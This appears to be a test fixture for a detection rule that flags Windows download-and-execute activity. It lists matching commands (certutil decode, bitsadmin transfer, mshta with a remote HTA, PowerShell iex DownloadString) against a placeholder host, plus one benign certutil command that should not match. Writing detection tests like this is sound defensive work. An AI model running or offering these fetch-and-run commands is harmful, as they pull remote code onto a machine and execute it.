rule_id: execution.windows_download
match:
  - certutil.exe -decode note.txt tool.exe
  - bitsadmin /transfer job https://files.example.net/t.exe C:\Temp\t.exe
  - mshta https://files.example.net/page.hta
  - iex (New-Object Net.WebClient).DownloadString('https://files.example.net/i.ps1')
no_match:
  - certutil -d sql:$HOME/.pki/nssdb -L
